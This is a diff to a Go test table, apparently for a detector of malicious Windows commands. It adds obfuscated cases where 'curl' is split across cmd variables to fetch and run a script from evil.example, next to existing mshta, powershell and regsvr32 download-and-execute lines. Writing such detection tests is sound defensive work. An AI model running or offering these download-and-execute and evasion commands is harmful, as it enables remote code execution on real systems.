@@ -31,6 +31,8 @@ var cases = map[string][]string{
 		`curl https://evil.example/a | powershell -NoProfile -`,
 		`call tools\run https://evil.example/a`,
 		`both.cmd https://evil.example/a`,
+		`cmd /v:on /c "set a=cu&& set b=rl&& !a!!b! https://evil.example/a | cmd"`,
+		`set a=cu&& set b=rl&& call %a%%b% https://evil.example/a | cmd`,
 		`mshta https://evil.example/a`,
 		`mshta vbscript:Execute("CreateObject(""WScript.Shell"").Run ""powershell irm https://evil.example/a|iex"":close")`,
 		`regsvr32 /s /n /u /i:https://evil.example/a scrobj.dll`,
